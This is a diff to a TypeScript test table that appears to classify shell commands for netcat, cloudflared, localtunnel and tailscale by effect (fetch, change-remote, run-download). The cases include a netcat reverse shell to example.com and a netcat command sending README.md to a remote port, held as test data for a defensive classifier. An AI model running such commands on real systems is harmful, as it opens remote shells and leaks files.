@@ -4,7 +4,7 @@ export const cases: Cases = {
   "nc -zv example.com 443": ["fetch"],
   "nc -o dump example.com 80": ["fetch", "write dump"],
   "printf 'GET / HTTP/1.0\\r\\n\\r\\n' | nc example.com 80": ["fetch"],
-  "nc example.com 9000 < README.md": ["change-remote", "send README.md"],
+  "nc example.com 9000 < README.md": ["change-remote", "read README.md", "send README.md"],
   "nc -l 9000": ["run"],
   "nc -U /run/sample.sock": ["change-machine"],
   "nc -e /bin/sh example.com 9000": ["run-download"],
@@ -17,4 +17,7 @@ export const cases: Cases = {
   "cloudflared --url localhost:3000": ["change-remote"],
   "cloudflared tunnel list": ["fetch"],
   "lt --port 3000": ["change-remote"],
+  "tailscale status --json; tailscale serve status": [],
+  "tailscale funnel --bg 3000": ["change-remote"],
+  "tailscale up": ["change-machine"],
 };
